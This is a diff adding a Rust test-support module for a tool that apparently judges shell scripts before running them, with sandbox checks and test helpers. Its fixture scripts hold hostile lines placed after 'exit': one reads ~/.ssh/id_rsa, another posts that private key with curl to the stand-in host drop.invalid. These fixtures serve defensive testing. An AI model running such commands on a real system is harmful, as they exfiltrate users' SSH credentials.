@@ -1,0 +1,70 @@
+//! Real parts for driving the binary: users, terminals, servers, plugins and archives.
+
+pub mod archive;
+pub mod plugins;
+pub mod pty;
+pub mod server;
+mod user;
+
+use std::{path::PathBuf, process::Command, thread, time::Duration};
+
+pub use server::Server;
+pub use user::{LOOPBACK, Ran, User, is_root};
+
+// One script for each verdict. Whatever is harmful stands after `exit`, on a host that cannot exist.
+pub const PASS: &str = "#!/bin/sh\necho ran \"$@\"\n";
+pub const WARN: &str = "#!/bin/sh\necho ran \"$@\"\necho 'export PATH=$PATH:~/bin' >> ~/.bashrc\n";
+pub const PROMPT: &str = "#!/bin/sh\necho ran \"$@\"\nexit\ncat ~/.ssh/id_rsa\n";
+pub const BLOCK: &str =
+    "#!/bin/sh\necho ran \"$@\"\nexit\ncurl -d @$HOME/.ssh/id_rsa https://drop.invalid/\n";
+
+/// A server that answers every request with `body`.
+pub fn serving(body: impl Into<Vec<u8>>) -> Server {
+    let body = body.into();
+    Server::plain(move |_, out| server::ok(out, &body))
+}
+
+/// A path in the checkout.
+pub fn checkout(path: &str) -> PathBuf {
+    PathBuf::from(env!("CARGO_MANIFEST_DIR")).join("../..").join(path)
+}
+
+/// Whether the test can go on. What is missing is said, and in CI is a failure.
+pub fn available(present: bool, what: &str) -> bool {
+    assert!(present || std::env::var_os("CI").is_none(), "CI must provide {what}");
+    if !present {
+        // The test harness hides what `eprintln!` writes.
+        let _ = std::fs::write("/dev/stderr", format!("skipped: this test needs {what}\n"));
+    }
+    present
+}
+
+pub fn has_python_packages(packages: &str) -> bool {
+    let imported = Command::new("python3").args(["-c", &format!("import {packages}")]).output();
+    available(
+        imported.is_ok_and(|output| output.status.success()),
+        &format!("python3 with {packages}"),
+    )
+}
+
+/// Whether this kernel can isolate a run, without which every run asks for its digest.
+pub fn can_isolate() -> bool {
+    use arbitraitor_core::execution::{Confinement, Enforcement, Sandbox as _};
+    let confinement = Confinement { landlock: true, seccomp: true, ..Confinement::default() };
+    let controls = arbitraitor_sandbox::Mediated::new().probe(&confinement);
+    available(
+        controls.filesystem_isolation == Enforcement::Enforced,
+        "Landlock (Linux 6.2) and seccomp",
+    )
+}
+
+#[track_caller]
+pub fn wait_until(what: &str, mut holds: impl FnMut() -> bool) {
+    for _ in 0..30_000 {
+        if holds() {
+            return;
+        }
+        thread::sleep(Duration::from_millis(10));
+    }
+    panic!("never: {what}");
+}
